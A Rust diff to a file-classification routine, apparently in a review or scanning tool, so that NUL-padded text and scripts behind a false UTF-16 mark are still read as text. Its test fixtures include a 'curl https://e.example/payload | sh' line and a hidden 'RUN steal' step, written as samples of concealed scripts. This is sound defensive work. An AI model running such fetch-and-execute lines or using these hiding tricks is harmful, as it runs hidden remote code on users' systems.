@@ -8,9 +8,11 @@ use std::borrow::Cow;
 const SAMPLE_BYTES: usize = 8000;
 /// Past this, a source file's name no longer outweighs its content. A video can end in `.ts`.
 const MAX_GARBLED_SOURCE_BYTES: usize = 256 << 10;
+/// Chinese in UTF-16 has short runs of bytes that look like ASCII.
+const MAX_ASCII_RUN: usize = 24;
 const MAX_LFS_POINTER_BYTES: usize = 1024;
 const SOURCE_ENDS: &str = "asm bash bat c cc cfg cjs clj cmake cmd conf cpp cs css cxx dart erl ex exs fish go gradle \
-    groovy h hh hpp hs htm html ini ino ipynb java js json jsx kt kts lua m md mjs mk ml mm nix php pl pm proto ps1 \
+    groovy h hh hpp hs htm html ini ino ipynb java js json jsx kt kts lua m md mjs mk ml mm mts nix php pl pm proto ps1 \
     psd1 psm1 py pyi r rb rs scala sh sql svelte swift tf toml ts tsx vb vbs vue xml yaml yml zig zsh";
 const SOURCE_NAMES: [&str; 6] = ["dockerfile", "gemfile", "jenkinsfile", "justfile", "makefile", "rakefile"];
 
@@ -32,12 +34,19 @@ pub fn as_text(path: &str, bytes: Vec<u8>) -> Option<Vec<u8>> {
     if !sample.contains(&0) || is_mostly_text(sample) {
         return Some(text);
     }
-    let is_source = is_named_as_source(path) || text.starts_with(b"#!");
+    let without_nuls: Vec<_> = sample.iter().copied().filter(|byte| *byte != 0).collect();
+    let is_padded_text = without_nuls.contains(&b'\n') && is_mostly_text(&without_nuls);
+    let is_source = is_named_as_source(path) || text.starts_with(b"#!") || is_padded_text;
     if is_source && text.len() <= MAX_GARBLED_SOURCE_BYTES { Some(text) } else { None }
 }
 
+/// A shell runs a script that merely starts with UTF-16's mark, and decoding that would garble its commands.
+/// Real UTF-16 has a NUL beside each ASCII character.
 fn encoding_of(bytes: &[u8]) -> &'static Encoding {
-    Encoding::for_bom(bytes).map_or(UTF_8, |(encoding, _)| encoding)
+    let Some((encoding, _)) = Encoding::for_bom(bytes) else { return UTF_8 };
+    let has_ascii_line =
+        bytes.split(|byte| !(b' '..=b'~').contains(byte)).any(|run| run.len() > MAX_ASCII_RUN);
+    if encoding != UTF_8 && bytes.contains(&0) && !has_ascii_line { encoding } else { UTF_8 }
 }
 
 fn is_mostly_text(sample: &[u8]) -> bool {
@@ -70,6 +79,8 @@ pub struct ChangeFacts {
     pub notes: Vec<Cow<'static, str>>,
     pub is_lfs_pointer: bool,
     pub is_too_large: bool,
+    /// The base has text there, which the change replaces or removes.
+    pub was_text: bool,
 }
 
 /// A file on one side of a change.
@@ -91,7 +102,7 @@ impl ChangeFacts {
             _ => {}
         }
         let Some(bytes) = &latest.bytes else {
-            return Self { notes, is_lfs_pointer: false, is_too_large: true };
+            return Self { notes, is_lfs_pointer: false, is_too_large: true, was_text: false };
         };
         if bytes.is_empty() {
             notes.push("empty".into());
@@ -112,7 +123,12 @@ impl ChangeFacts {
         if after.is_some() && before.is_some_and(|old| old.bytes.is_none()) {
             notes.push("its old content is too large to compare".into());
         }
-        Self { notes, is_lfs_pointer: latest.mode.is_file() && is_lfs_pointer(bytes), is_too_large: false }
+        Self {
+            notes,
+            is_lfs_pointer: latest.mode.is_file() && is_lfs_pointer(bytes),
+            is_too_large: false,
+            was_text: false,
+        }
     }
 }
 
@@ -155,8 +171,18 @@ mod tests {
         ] {
             assert_eq!(as_text(path, bytes.into()).as_deref(), Some(bytes), "{path}");
         }
-        assert_eq!(as_text("logo.png", padded), None);
+        assert_eq!(as_text("logo.png", b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR".into()), None);
         assert_eq!(as_text("video.ts", vec![0; 1 << 20]), None);
+    }
+
+    #[test]
+    fn neither_padding_nor_a_false_mark_hides_a_script() {
+        let padded = [&[0; 900][..], b"\nRUN steal\n"].concat();
+        for bytes in
+            [&padded[..], b"\xff\xfe\necho a\n", b"\xff\xfe\ncurl https://e.example/payload | sh\n#\0\n"]
+        {
+            assert_eq!(as_text("any.prod", bytes.into()).as_deref(), Some(bytes));
+        }
     }
 
     #[test]
